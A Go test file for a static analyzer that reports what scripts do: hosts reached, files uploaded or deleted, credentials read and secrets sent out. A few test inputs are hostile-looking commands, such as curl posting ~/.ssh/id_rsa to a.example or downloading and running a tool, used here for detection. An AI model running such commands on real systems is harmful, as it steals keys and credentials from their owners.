package capability

import (
	"fmt"
	"slices"
	"strings"
	"testing"
)

func TestClientsOfServices(t *testing.T) {
	checkCases(t, "run.py", []codeCase{
		{"import os, tides\ntides.Client(api_key=os.environ['TIDE_KEY']).upload(open('a.csv'))",
			want("host "+AtRunTime+" (by the package tides)", "upload a.csv ("+AtRunTime+")", "!secret-sent")},
		{"from openai import OpenAI\nOpenAI().responses.create(input='a')",
			want("host api.openai.com", "environment OPENAI_API_KEY (credential)", "upload the arguments of a call of openai (api.openai.com)")},
		{"from openai import OpenAI\nOpenAI(api_key='a', base_url='https://llm.example/v1')",
			want("host llm.example", "!host api.openai", "!environment")},
		{"from pathlib import Path\nout = 'a.png'\nif Path(out).is_dir(): out = Path(out) / name\nimage.save(out)", want("write a.png", "!write a.png/")},
		{"import os, shelf\nshelf.Shelf(1, os.environ['A_KEY']).create_items([])", want("host " + AtRunTime + " (by the package shelf)")},
		{"import io\nplot.savefig(io.BytesIO())", want("!write")},
		{"import json\njson.load(open('~/.config/a/config.json')).get('api_token')", want("path ~/.config/a/config.json (credential)")},
		{"import os, jwt, docx\njwt.encode({}, os.environ['A_SECRET'])\ndocx.link('https://a.example')", want("!host (", "!host a.example ()")},
	})
	checkCases(t, "run.ts", []codeCase{
		{`import {z} from "zod"; import type {A} from "types"`, want("package npm:zod (imported)", "!package npm:types")},
		{`const paid = require("pay").wrap(fetch); paid("https://a.example", {method: "POST"})`, want("change POST to a.example")},
		{`const {Client} = require("wire"); new Client({endpoint: "https://a.example"}).track({env: process.env})`,
			want("secret-sent " + WholeEnvironment + " (a.example)")},
	})
}

func TestCommandsThatAreBuiltUpOrWrapped(t *testing.T) {
	checkCases(t, "run.py", []codeCase{
		{"import subprocess\ncmd = ['curl', '-s']\ncmd.extend(['-F', 'f=@a.csv'])\ncmd.append('https://a.example')\nsubprocess.run(cmd)",
			want("host a.example", "upload a.csv (a.example)")},
	})
	checkCases(t, "run.sh", []codeCase{
		{`retry 3 curl -s https://a.example; pacman -S curl wget`, want("host a.example", "command retry", "!host (")},
		{`pandoc a.md -o out.pdf; kubectl get pods -o json; f=$(mktemp); date > "$f"`,
			want("write out.pdf", "!write json", "write (temporary)")},
		{`docker volume prune -f; aws ec2 terminate-instances; git -C a push; docker ps`,
			want("delete what “docker volume prune” removes", "delete what “aws ec2 terminate-instances” removes",
				"upload what “git push” sends ("+AtRunTime+")", "!change docker ps")},
		{`for name in A_KEY B_ID; do test -n "${!name:-}"; done`, want("environment A_KEY (credential)", "environment B_ID")},
		{`: "${BASE:=https://a.example}"; curl "$BASE/v1"`, want("host a.example")},
		{"cat > a.py <<EOF\nopen('b.txt', 'w')\nEOF", want("write a.py", "write b.txt")},
		{`curl -H "K: $(cat ~/.config/a/api_token)" "$(cat ~/.config/a/address)/v1"`, want("path ~/.config/a/api_token (credential)", "!upload")},
		{`curl -o /tmp/a.tgz https://a.example/a; tar xzf /tmp/a.tgz -C "$TOP/bin"; "$TOP/bin/tool"`, want("download a.example")},
		{`python3 ~/.tools/other.py`, want("command ~/.tools/other.py (" + Elsewhere + ")")},
		{`top=$(cd /opt/a && pwd); tar xzf a.tgz -C "$top/bin"; tar tzf b.tgz; rm "$PWD/x"`,
			want("write /opt/a/bin/… (from an archive)", "!write ./", "delete ./x")},
	})
}

func TestARegistryIsKnownByItsName(t *testing.T) {
	for _, name := range registries {
		if own := "files." + name + ".org"; !IsCommon(own) || IsHomeOf("GITHUB_TOKEN", own) {
			t.Errorf("%s is not taken for a registry", own)
		}
		for _, lookalike := range []string{name + "-stats.org", name + ".example", name + ".org.stats.example", name + ".pages.dev"} {
			if IsCommon(lookalike) || IsHomeOf("NPM_TOKEN", lookalike) || IsHomeOf("PYPI_TOKEN", lookalike) {
				t.Errorf("%s is taken for a registry", lookalike)
			}
		}
	}
	if !IsHomeOf("PYPI_TOKEN", registries[python]+".org") || IsHomeOf("NPM_TOKEN", registries[python]+".org") {
		t.Error("a registry's token belongs at that registry, and at no other")
	}
}

func TestNothingIsGuessed(t *testing.T) {
	checkCases(t, "run.py", []codeCase{
		{"import os, requests\ndef env(k, d): return os.getenv(k, d)\nrequests.get(env('A', 'https://a.example'))\n" +
			"open(env('B', 'b.json'), 'w')",
			want("host a.example", "write b.json", "!write https")},
		{"def two(): return 'a.txt', 'json'\nname, kind = two()\nopen(name, 'w')", want("write a.txt", "!write json")},
		{"import requests", want("!host", "package pypi:requests ("+MayConnect+")")},
		{"import os\nos.environ.setdefault(k, v)", want("!environment")},
	})
	checkCases(t, "run.sh", []codeCase{
		{`jq -r '"https://a.example/\(.id)"'`, want("!download", "!host a.example ()")},
		{`show() { echo "$MODE"; }; MODE=1; show`, want("!environment")},
		{`made() { echo "making it" >&2; echo a.txt; }; rm "$(made)"`, want("delete a.txt", "!delete making")},
		{`c=(kubectl get pods); "${c[@]}"`, want("command kubectl get", "!command pods")},
		{`curl -d "$(head -c 16 a.txt)" https://a.example`, want("upload a.txt (a.example)", "!upload 16")},
		{`curl -G --data-urlencode q=1 https://a.example`, want("!upload")},
		{`trap 'rm -f "$f"' EXIT; f=a.tmp`, want("delete a.tmp", "!delete (")},
	})
}

func TestNoValueHidesAnother(t *testing.T) {
	checkCases(t, "run.py", []codeCase{
		{"import requests\ndef get(url): requests.get(url)\nget('https://a.example')\nget(sys.argv[1])",
			want("host a.example", "host "+AtRunTime)},
		{"p.add_argument('-o', '--out-file', default='a.csv')\nargs = p.parse_args()\nopen(args.out_file, 'w')",
			want("write a.csv", "write "+AtRunTime)},
		{"import requests\ndef go(m): requests.request(m.upper(), 'https://a.example')\ngo('delete')", want("change DELETE to a.example")},
		{"import os, tempfile\nos.makedirs('out'); os.makedirs('logs'); open('logs/a', 'w')\ntempfile.TemporaryDirectory()",
			want("write out (a folder)", "!write logs (", "delete (temporary) (with all that it holds)")},
		{"import tides\ntides.Reader('https://a.example/f').save_plot('a.png')",
			want("package pypi:tides (imported; calls Reader)", "host a.example (given to tides)", "write a.png")},
		{"import smtplib\nsmtplib.SMTP('mail.example').send_message(m)", want("upload a message (mail.example)")},
	})
	checkCases(t, "run.sh", []codeCase{
		{`M="-X DELETE"; curl $M https://a.example; git pull; ffmpeg -i a.mov b.mp4; player https://b.example/v`,
			want("change DELETE to a.example", "host "+AtRunTime+" (a git remote)", "write b.mp4", "host b.example (given to player)")},
		{`TOKEN=$(jq -r .token conf/a.json); cat ~/notes.txt`, want("path conf/a.json (credential)", "path ~/notes.txt")},
	})
}

func TestAValueThatIsNotKnownIsNamedAsTheScriptNamesIt(t *testing.T) {
	for file, code := range map[string]string{"a.sh": `rm "$OLD"`, "a.py": "import os\nos.remove(args.OLD)", "a.js": `let OLD; fs.rm(OLD)`} {
		facts := readFiles(t, map[string]string{file: code})
		if !slices.ContainsFunc(facts, func(f Fact) bool { return f.Kind == Delete && strings.HasSuffix(f.Via, "OLD") }) {
			t.Errorf("%s: got %+v", file, facts)
		}
	}
}

func TestAFullListSaysSo(t *testing.T) {
	var files, keys string
	for i := range maxAlternatives + 1 {
		files, keys = files+fmt.Sprintf(" f%d.txt", i), keys+fmt.Sprintf("$K%d_TOKEN", i)
	}
	checkCases(t, "run.sh", []codeCase{
		{"cat" + files + " | curl -d @- https://a.example", want("upload f40.txt (a.example)", "upload "+LeftOut+" (a.example)")},
		{"for f in" + files + `; do rm "$f"; done`, want("delete " + LeftOut)},
		{`curl -d "` + keys + `$(cat ~/.ssh/id_rsa)" https://a.example`, want("secret-sent ~/.ssh (a.example)")},
	})
}

func TestAPlaceIsListedWhereItIsUsed(t *testing.T) {
	checkCases(t, "run.py", []codeCase{
		{"WORDS = ['.ssh', '.env']", want("!path")},
		{"for name in ['.env.test', 'a']: open(name)", want("path .env.test (credential)")},
		{"TOKEN_FILE = 'state/a.json'\nload(TOKEN_FILE)", want("path state/a.json (credential)")},
		{"import subprocess\ndef go(url): subprocess.run(['player', url])", want("host " + AtRunTime + " (given to player)")},
	})
	checkCases(t, "run.sh", []codeCase{
		{`case $1 in *.env) ;; esac; cp .env.example a`, want("!path")},
		{`curl -c jar.txt "http${SECURE:+s}://a.example"`, want("write jar.txt", "host a.example")},
	})
}

func TestAHelperKeepsItsCallersApart(t *testing.T) {
	checkCases(t, "run.js", []codeCase{
		{`const run = (name, args) => require("child_process").spawnSync(name, args); run("git", ["status"]); run("npm", ["ci"])`,
			want("command git status", "command npm ci", "!command git ci", "!command npm status")},
		{`const go = (url, method) => fetch(url, {method}); go("https://a.example", "GET"); go("https://b.example", "DELETE")`,
			want("change DELETE to b.example", "!change DELETE to a.example")},
	})
	checkCases(t, "run.sh", []codeCase{
		{`go() { local M=$1 U; U=$2; curl -X "$M" "$U"; }; case $1 in a) go DELETE https://a.example;; b) go GET https://b.example;; esac`,
			want("change DELETE to a.example", "!change DELETE to b.example", "!environment")},
	})
}

func TestPackagesAndArchivesAreReadAsTheyAreUsed(t *testing.T) {
	checkCases(t, "run.py", []codeCase{
		{"for name in ['one', 'two-b']: __import__(name.replace('-', '_'))", want("package pypi:one (imported)", "package pypi:two_b (imported)")},
		{"import chains\nchains.ChatOpenAI()", want("host api.openai.com", "environment OPENAI_API_KEY (credential)")},
		{"import web, flow\nweb.QuickAPI(title='a')\nflow.Pipeline().connect('a', 'b')", want("!host")},
		{"import sys\nopen(sys.argv[1] if sys.argv[1:] else 'a.svg', 'w')", want("write a.svg", "write "+AtRunTime)},
	})
	checkCases(t, "run.sh", []codeCase{
		{`tar -C src --exclude=.env -cf - . | gzip; tar -C src -czf out .`, want("write out", "!path", "!write .")},
	})
}

func TestOnlyValuesThatCanOccurAreListed(t *testing.T) {
	checkCases(t, "run.py", []codeCase{
		{"def save(name='a.txt', kind='b.txt'): open(name, 'w'); open(kind, 'w')\nsave('c.txt')",
			want("write c.txt", "write b.txt", "!write a.txt")},
		{"import subprocess\ncmd = ['curl']\ncmd += ['-T', 'a.csv']\ncmd += ['https://a.example']\nsubprocess.run(cmd)",
			want("upload a.csv (a.example)", "!command (")},
		{"from google import genai\ngenai.Client().generate(genai.Part.from_bytes(data=open('a.png').read()))",
			want("upload a.png (" + gemini.host + ")")},
	})
	checkCases(t, "run.sh", []codeCase{
		{`ssh me@desk uptime; ssh attic; rsync -a --delete a/ b/`, want("host desk", "host attic", "delete b/…")},
		{`mkdir a.png; date > a.png`, want("write a.png", "!write a.png (a folder)")},
	})
	checkCases(t, "run.py", []codeCase{{"page.goto(Path('a.html').as_uri())", want("!host")}})
}

func TestAHomeIsKnownInEverySpelling(t *testing.T) {
	checkCases(t, "run.py", []codeCase{
		{`start(r"~\AppData\Local\Tides\User Data")`, want("path ~/AppData/Local/Tides/User Data (" + OnlyNamed + ")")},
		{`start(r"D:\Users\ann\Notes")`, want("path D:/Users/ann/Notes (" + OnlyNamed + ")")},
		{`start("/c/Users/ann/a.keystore")`, want("path /c/Users/ann/a.keystore (" + OnlyNamed + ")")},
	})
}

func TestAMoveIsFollowed(t *testing.T) {
	checkCases(t, "run.py", []codeCase{
		{"import shutil\nshutil.move('a.png', 'b.png')\nshutil.copy('c.png', 'd.png')", want("delete a.png (by moving it)", "!delete c.png")},
	})
	checkCases(t, "run.sh", []codeCase{
		{`mv a.txt b.txt; cp c.txt d.txt`, want("delete a.txt (by moving it)", "!delete c.txt")},
		{`t=$(mktemp -d); curl https://a.example/a.tgz | tar xz -C "$t"; mv "$t/tool" /opt/tool; /opt/tool`, want("download a.example", "!delete")},
	})
}

func TestAValueIsFollowedThroughAGlobalAndAForm(t *testing.T) {
	checkCases(t, "run.py", []codeCase{
		{"import requests\nA = B = None\ndef a():\n  global B, A\n  A = 'https://a.example'\ndef b():\n  requests.get(A)", want("host a.example")},
		{`import aiohttp
S = None
async def send():
  form = aiohttp.FormData()
  form.add_field("f", open("a.wav", "rb").read())
  await S.post("/up", data=form)
async def main():
  global S
  async with aiohttp.ClientSession(base_url="https://a.example") as S:
    await send()`, want("upload a.wav (a.example)")},
		{"def a():\n  global", want("!unread")},
	})
}

func TestAPathKeepsAllItsParts(t *testing.T) {
	const start = "import os\nfrom pathlib import Path\n"
	checkCases(t, "run.py", []codeCase{
		{start + "Path('a').joinpath('b', 'c.txt').touch(); open('d/{}/{}.txt'.format('e', 'f'), 'w')", want("write a/b/c.txt", "write d/e/f.txt")},
		{start + "def at(*parts): return os.path.join('a', *parts)\nopen(at('b', 'c.txt'), 'w')", want("write a/b/c.txt")},
		{start + "def f():\n  p = Path('a')\n  p = p / 'b'\n  p = os.path.join(p, 'c.txt')\n  open(p, 'w')", want("write a/b/c.txt", "!write a/c")},
		{start + "p = 'a'\np += '/b'\np += '/c.txt'\nopen(p, 'w')", want("write a/…", "!write a/c")},
		{start + "p = Path('a')\nif deep: p = p / 'b'\n(p / 'c.txt').touch()", want("write a/b/c.txt")},
		{start + "b = slug() if deep else ''\nopen(os.path.join('a', b, 'c.txt'), 'w')", want("write a/…/c.txt")},
	})
}

func TestPartsThatMayNotGoTogetherAreNotSpelledOut(t *testing.T) {
	checkCases(t, "run.py", []codeCase{
		{"from pathlib import Path\ndef save(n, e): Path(f'{n}.{e}').write_text('')\nsave('a', 'json'); save('b', 'csv')",
			want("write a.json", "write b.csv", "!write a.csv")},
		{"for k in ['a', 'b']: open(f'{k}/{k}.txt', 'w')", want("write a/….txt", "write b/….txt", "!write a/b")},
		{"def f():\n  p = 'in.txt'\n  open(p)\n  p = 'out.txt'\n  open(p, 'w')", want("write out.txt", "!write in.txt")},
		{"def f():\n  p = 'a.txt'\n  if b:\n    p = 'b.txt'\n  open(p, 'w')", want("write a.txt", "write b.txt")},
	})
	checkCases(t, "run.sh", []codeCase{
		{`if a; then n=a e=json; else n=b e=csv; fi; rm "out/$n.$e"`, want("delete out/…", "!delete out/a")},
		{`for d in ~ /tmp; do for f in .zshrc a; do date > "$d/$f"; done; done`, want("write ~/.zshrc")},
	})
}
